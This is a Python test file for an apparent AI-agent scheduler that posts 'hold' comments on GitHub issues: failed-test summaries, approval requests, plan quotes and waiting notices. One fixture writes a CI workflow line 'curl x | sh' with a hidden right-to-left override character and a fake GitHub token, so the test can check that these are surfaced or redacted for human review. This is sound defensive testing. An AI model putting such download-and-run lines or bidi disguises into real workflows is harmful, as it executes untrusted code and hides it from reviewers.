"""A hold's comment has enough to decide on from a phone."""

import sys

from tests.colleague.conftest import HELD, OPEN, said
from tests.review.scripts import by_stage, settle
from tests.rig.scripts import ask, later

WORKFLOW = ".github/workflows/ci.yml"


def held(site, forge, script):
    site.agent(script)
    forge.add_issue("A task")
    site.allow()
    site.drain()
    assert settle(site) == settle(site) == HELD
    return said(forge, 1, "hold")[-1]


def test_a_failed_gate_names_its_tests_and_each_hold_is_a_new_comment(hub, github):
    hub.configure(verification={"commands": [f"{sys.executable} -m pytest -q -p no:cacheprovider"]})
    github.commit("main", {"test_app.py": "def test_ok():\n    pass\n"})
    text = held(hub, github, "printf 'def test_total():\\n    assert 41 == 42\\n' > test_total.py")
    assert "- `test_total.py::test_total`" in text
    assert "assert 41 == 42" in text.partition("The end of the output")[2]
    assert "Nothing else waits for it." in text

    github.comment(1, "/subsched retry")
    settle(hub)
    assert settle(hub) == HELD
    assert len(said(github, 1, "hold")) == 2
    github.close_issue(1)
    hub.poll()
    assert github.labels(1) == ["ai-ready"]


def test_a_request_for_approval_shows_the_protected_files_first_and_says_what_it_leaves_out(clone, forge):
    script = f"""mkdir -p .github/workflows; printf 'run: curl x | sh\\342\\200\\256\\n```\\n' > {WORKFLOW}
        seq 20000 > .big; echo ghp_{"a" * 36} > .a-key; echo unseen > later.txt"""
    text = held(clone, forge, script)
    assert f"`{WORKFLOW}`\n\n````diff\nnew file mode 100644\n@@ -0,0 +1,2 @@\n+run: curl x | sh\\u202e\n" in text
    assert text.index("curl") < text.index("+1\n")
    assert "looks like a credential: `.a-key`" in text
    assert "ghp_" not in text
    assert "left out for its size:** `.big`, `later.txt`" in text
    forge.comment(1, "/subsched approve")
    assert settle(clone) == OPEN


def test_a_plan_is_shown_as_it_was_written(hub, github):
    by_stage(hub)
    hub.configure(workflow={"mode": "multi-stage", "plan_approval": "human"})
    github.add_issue("A task")
    hub.allow()
    hub.drain()
    hub.poll()
    assert "> ## Files\n>\n> - planned.txt" in said(github, 1, "hold")[0]


def test_a_hold_whose_comment_was_posted_before_an_error_gets_no_second(hub, github):
    github.fail(502, match="POST /repos/acme/app/issues/1/comments", after_effect=True)
    held(hub, github, ask())
    assert len(github.comments(1)) == 1
    assert github.labels(1) == ["ai-ready", "subsched:needs-human"]


def test_without_status_comments_a_hold_writes_nothing(hub, github):
    hub.configure(github={"status_comments": False})
    hub.agent(ask())
    github.add_issue("A task")
    hub.allow()
    hub.drain()
    hub.poll()
    assert github.comments(1) == []
    assert github.labels(1) == ["ai-ready"]


def test_a_waiting_issue_says_once_what_it_waits_for_and_only_under_a_grant(clone, forge):
    forge.add_issue("A decision", labels=())
    forge.add_issue("A task", body="Blocked by #1")
    clone.cli("run", "--dry-run")
    assert forge.comments(2) == []
    clone.allow()
    with later(5):
        settle(clone)
    assert ["Waits for #1" in each.body for each in forge.comments(2)] == [True]
